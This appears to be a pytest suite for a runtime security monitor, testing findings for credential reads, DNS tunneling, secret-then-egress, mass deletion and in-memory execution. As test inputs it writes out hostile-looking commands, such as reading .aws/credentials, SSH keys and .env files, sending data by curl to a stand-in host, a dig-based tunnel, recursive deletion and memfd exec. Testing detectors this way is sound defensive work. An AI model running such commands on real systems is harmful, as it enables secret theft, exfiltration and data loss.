"""Findings, process context and losses, from real processes."""

import subprocess

import pytest
from harness import ENGINE


def findings(result, rule=None):
    """The latest version of each finding."""
    latest = {e.at("finding_info.uid"): e for e in result.events.where(kind="finding")}
    return [e for e in latest.values() if rule in (None, e.rule)]


def serious(result):
    return [e for e in findings(result) if e["severity_id"] >= 3]


def make_files(user, folder, count=120):
    for number in range(count):
        user.write(f"{folder}/{number}.txt")
    return user.home / folder


def test_a_retry_loop_is_one_finding_with_its_ancestry(run, user):
    secret = user.write(".aws/credentials")
    loop = user.write("loop.sh", f"for i in $(seq 25); do true < {secret}; done; true\n")
    assert user.run(["sh", loop]).stderr == ""

    result = run(f"sh -c 'sh {loop}; true'; true")

    (finding,) = findings(result)
    assert len(result.events.denied) == finding["count"] == 25
    assert finding.rule == "cred.aws"
    assert "T1552.001" in str(finding["attacks"])
    assert result.stderr.count("picket: denied") == 6
    assert "25 denied" in result.stderr
    process = finding["evidences"][0]["actor"]["process"]
    assert process["cmd_line"] == f"sh {loop}"
    assert "picket" in str(process["ancestry"])


def test_an_exec_has_its_build_id_and_its_launcher(run):
    notes = subprocess.run(["readelf", "-n", "/usr/bin/true"], capture_output=True, text=True)
    build_id = notes.stdout.split("Build ID: ")[1].split()[0]

    result = run(["/usr/bin/true"], env={"SERVICE_TOKEN": "decoy-value"})

    started = result.events.one(kind="exec")
    assert build_id in str(dict(started))
    assert " run " in started.process["parent_process"]["cmd_line"]
    assert result.events[0].at("unmapped.secret_variables") == ["SERVICE_TOKEN"]
    assert "decoy-value" not in result.log.read_text()


@pytest.mark.sealed_only
def test_a_tunnel_is_one_finding_that_says_what_got_out(run, servers):
    resolver = servers.dns()
    name = "$(echo $i | sha1sum | cut -c1-40).t.example"
    script = f"for i in $(seq 8); do dig +tries=1 +time=1 {name}; done"

    result = run(script)

    (finding,) = findings(result)
    assert finding.rule == "dns.tunnel"
    assert 0 < len(resolver.names) < 8
    assert finding["count"] == 8 - len(resolver.names)
    assert finding.at("unmapped.tunnel.queries") == len(resolver.names)
    assert finding.at("unmapped.tunnel.bytes") >= 40 * len(resolver.names)


@pytest.mark.sealed_only
def test_a_search_for_credentials(run, user):
    paths = [".aws/credentials", ".kube/config", ".ssh/id_ed25519", ".pgpass", ".netrc"]
    for path in paths:
        user.write(path)
    assert user.run(["cat", *paths]).status == 0

    assert not findings(run(["cat", *paths[:2]]), "join.credential-search")
    (finding,) = findings(run(["cat", *paths]), "join.credential-search")
    assert finding["count"] == 5


@pytest.mark.sealed_only
def test_a_secret_and_then_a_new_destination_is_one_finding(run, user, servers):
    secret = user.write("app/.env")
    server = servers.tcp("192.0.2.7")
    script = f"cat .env; curl -s http://{server.host}:{server.port}/"

    for action, rule in [("alert", "net.egress.after-exposure"), ("off", "join.exposure")]:
        result = run(script, cwd=secret.parent, policy={"egress": {"after_exposure": action}})

        (finding,) = findings(result)
        assert finding.rule == rule
        assert finding.at("unmapped.secret.path") == str(secret)


@pytest.mark.one_guest
def test_mass_deletion_outside_the_workspace(run, user):
    photos = make_files(user, "photos")

    result = run(["rm", "-r", photos], cwd=user.mkdir("app"))

    (finding,) = findings(result)
    assert finding.rule == "join.mass-deletion"
    # compat does not learn a deleted file's type, so the folder counts too.
    assert finding["count"] == 120 + (ENGINE == "compat")
    assert "join.mass-deletion" in result.stderr


@pytest.mark.sealed_only
def test_a_build_an_install_and_git_clean_raise_nothing_serious(run, user):
    make_files(user, "app/generated")
    make_files(user, "app/node_modules/left-pad")
    make_files(user, ".cache/pip")
    user.write("app/main.c", "int main(void) { return 0; }\n")
    script = """set -e
        git init -q && cc -o main main.c && ./main
        python3 -m venv --without-pip ../environment
        cp -r node_modules ../staging && rm -r ../staging ../environment ../.cache/pip
        git clean -fdxq
    """

    result = run(script, cwd=user.home / "app", check=True)

    assert not (user.home / "app/generated").exists()
    assert findings(result, "join.mass-deletion.workspace")
    assert not serious(result)


@pytest.mark.one_guest
def test_a_program_run_from_memory(run):
    script = """if True:
        import os
        fd = os.memfd_create("payload")
        os.write(fd, open("/usr/bin/true", "rb").read())
        os.execve(fd, ["true"], {})
    """

    result = run(["python3", "-S", "-c", script], check=True)

    assert [e.rule for e in findings(result)] == ["join.memory-exec"]


@pytest.mark.sealed_only
def test_a_finding_keeps_its_uid_and_count_across_a_crash(new_picket, user):
    secret = user.write(".aws/credentials")
    picket = new_picket().start_daemon()
    running = picket.start(f"while read line; do true < {secret}; echo tried; done", user=user)
    running.send()
    running.wait_for_event(kind="finding")

    picket.stop_daemon(9)
    running.send()
    assert [running.readline(), running.readline()] == ["tried", "tried"]
    picket.start_daemon()
    running.finish()

    events = picket.events("--session", "last")
    sent = events.where(kind="finding")
    assert [e["count"] for e in sent] == [1, 2]
    assert len({e.at("finding_info.uid") for e in sent}) == 1
    assert "while read line" in events.denied[1].process["cmd_line"]
    assert [e.at("metadata.sequence") for e in events] == list(range(1, len(events) + 1))
